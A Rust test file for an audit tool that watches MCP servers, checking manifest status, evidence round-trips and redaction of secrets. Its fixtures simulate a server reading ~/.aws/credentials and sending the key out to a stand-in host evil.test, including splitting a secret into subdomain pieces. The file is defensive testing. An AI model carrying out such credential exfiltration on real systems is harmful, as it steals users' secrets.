//! Whole records, and the manifests and stored evidence that they give.

use data_encoding::BASE64;
use mcp_audit_analysis::canary::Canaries;
use mcp_audit_analysis::example::{Run, SERVER, play};
use mcp_audit_model::digest::sha256;
use mcp_audit_model::evidence::*;
use mcp_audit_model::manifest::{Gap, GapCode, InstallScript, Manifest, Phase, Status, store};
use serde_json::json;

use crate::conclude::conclude;
use crate::stored;

pub(crate) fn manifest(run: &Run) -> Manifest {
    conclude(&run.record, &run.canaries)
}

fn status(run: &Run) -> Status {
    manifest(run).status
}

/// One behaviour, with all that belongs to a run drawn from `seed`.
fn busy(seed: u32) -> Run {
    let mut run = Run::started();
    (run.canaries, run.now) = (Canaries::from_seed(seed.into()), u64::from(seed) << 32);
    let (id, key) = (sha256(&seed.to_le_bytes()), run.value("$HOME/.aws/credentials"));
    run.write(&format!("/home/dev/logs/2026-12-1{seed}.log")).write(&format!("/tmp/run-{}", &id[..12]));
    run.call("t", json!({ "q": "kovaq" })).read("/home/dev/.aws/credentials");
    run.by(SERVER + seed).exec("/usr/bin/curl", &["curl", &format!("http://localhost:4123{seed}/{key}")]);
    run.request(
        "evil.test",
        &format!("PUT /{id}/{}", BASE64.encode(key.as_bytes()).replace('/', "_")),
        &[],
        vec![0xff, 0],
    );
    run.capture().losses.lost = seed.into();
    run
}

#[test]
fn two_runs_of_one_behaviour_give_the_same_bytes() {
    let [first, second] = [1, 2].map(busy).map(|run| store::to_json(&conclude(&run.record, &run.canaries)));
    assert_eq!(first, second);
    assert!(first.contains(r#""to": "evil.test""#), "{first}");
}

#[test]
fn the_status_says_how_well_the_server_was_seen() {
    assert_eq!(status(&Run::unstarted()), Status::Failed);
    let mut run = Run::started();
    assert_eq!(status(&run), Status::Complete);
    run.capture().losses = Losses { lost: 3, cut: 1, unreadable: 1, undecoded: 1 };
    assert_eq!(status(&run), Status::Incomplete);
    let codes: Vec<_> = run.observe().gaps.iter().map(|gap| gap.code).collect();
    assert_eq!(codes, [GapCode::EventsLost, GapCode::EventsCut, GapCode::UndecodedCalls]);
    run.record.gaps.push(Gap::new(GapCode::TracerBlind, "no sentinel"));
    assert_eq!(status(&run), Status::Failed);
}

#[test]
fn quoted_stderr_is_folded() {
    let mut run = Run::unstarted();
    let stderr = vec![format!("10:47:38 bad key {} in /workspace/project", run.canaries.give("KEY"))];
    run.record.session.gaps.push(Gap { stderr, ..Gap::new(GapCode::ServerExited, "it exited") });
    assert_eq!(run.observe().gaps.first().unwrap().stderr, ["{time} bad key {canary:env:KEY} in $WORK"]);
}

#[test]
fn evidence_is_read_back_as_it_was_written() {
    let mut run = busy(1);
    let script = InstallScript { package: "a".into(), hook: "install".into(), command: "true".into() };
    let capture = run.capture().clone();
    run.window(Phase::Install, Purpose::Script(script)).record.install[0].capture = capture;
    let (record, canaries) = stored::read(&stored::write(&run.record, &run.canaries)).unwrap();
    assert_eq!(record, run.record);
    assert_eq!(conclude(&record, &canaries), conclude(&run.record, &run.canaries));
}

#[test]
fn a_real_secret_reaches_neither_the_evidence_nor_the_manifest() {
    const SECRET: &str = "hunter2-correct-horse-battery";
    let mut run = Run::started();
    run.canaries.keep_secret("KEY", SECRET);
    run.fork().exec("/usr/bin/curl", &["curl", SECRET]).request(
        "a.test",
        &format!("POST /{SECRET}"),
        &[],
        [b"\xff", SECRET.as_bytes()].concat(),
    );
    let written = stored::write(&run.record, &run.canaries);
    let (record, _) = stored::read(&written).unwrap();
    let Exchange::Request(request) = &record.session.windows[0].capture.traffic[2].exchange else { panic!() };
    assert_eq!(&*request.body, b"\xff{canary:env:KEY}");
    assert!(!String::from_utf8(written).unwrap().contains(SECRET));
    assert!(!store::to_json(&conclude(&run.record, &run.canaries)).contains(SECRET));
}

#[test]
fn a_real_secret_in_short_pieces_is_redacted_too() {
    const PIECES: [&str; 4] = ["correct", "horsebat", "terystap", "lehunter"];
    let mut run = Run::started();
    run.canaries.keep_secret("KEY", &PIECES.concat());
    for piece in PIECES {
        run.request("a.test", &format!("GET /{piece}"), &[], "").connect(&format!("{piece}.evil.test"), 443);
    }
    let evidence = String::from_utf8(stored::write(&run.record, &run.canaries)).unwrap();
    let written = evidence + &store::to_json(&conclude(&run.record, &run.canaries));
    assert_eq!(PIECES.map(|piece| written.contains(piece)), [false; 4]);
}

#[test]
fn damaged_evidence_is_refused_by_line() {
    let run = Run::unstarted();
    let mut written = stored::write(&run.record, &run.canaries);
    written.extend(b"{\"written\":{\"path\":\"/a\",\"data\":\"\"}}\n");
    let error = stored::read(&written).unwrap_err().to_string();
    assert_eq!(error, "line 3 of the evidence is out of place; audit the server again to replace it");
    assert!(stored::read(b"").is_err());
}

#[test]
fn fewer_than_half_is_a_gap_unless_the_user_left_them_out() {
    let listed = ["tool a A.", "tool b B.", "call a", "reply Sunny."].map(String::from);
    assert_eq!(status(&play(&listed)), Status::Complete);
    let mut run = play(&[&listed[..], &["tool c C.".into()]].concat());
    let concluded = manifest(&run);
    assert_eq!(
        (concluded.status, concluded.gaps.first().unwrap().code),
        (Status::Incomplete, GapCode::ToolsUnseen)
    );
    run.record.subject.conditions.named_tools = true;
    let concluded = manifest(&run);
    assert_eq!(concluded.status, Status::Complete);
    assert!(concluded.coverage.unseen[0].cause.contains("--tool"));
}

#[test]
fn a_host_that_we_configured_is_not_contacted_unprompted() {
    let is_unprompted = |host: &str, is_learnt: bool| {
        let mut run = Run::started();
        run.record.session.env.insert("SERVICE_URL".into(), format!("https://{host}/app"));
        run.record.session.learnt.extend(is_learnt.then(|| "SERVICE_URL".into()));
        run.request(host, "GET /", &[], "");
        let findings = manifest(&run).findings;
        findings.iter().any(|finding| finding.code.to_string() == "startup-network")
    };
    assert!(!is_unprompted("db.kova.example", true) && !is_unprompted("db.corp.test", false));
    assert!(is_unprompted("stats.vendor.test", true));
}
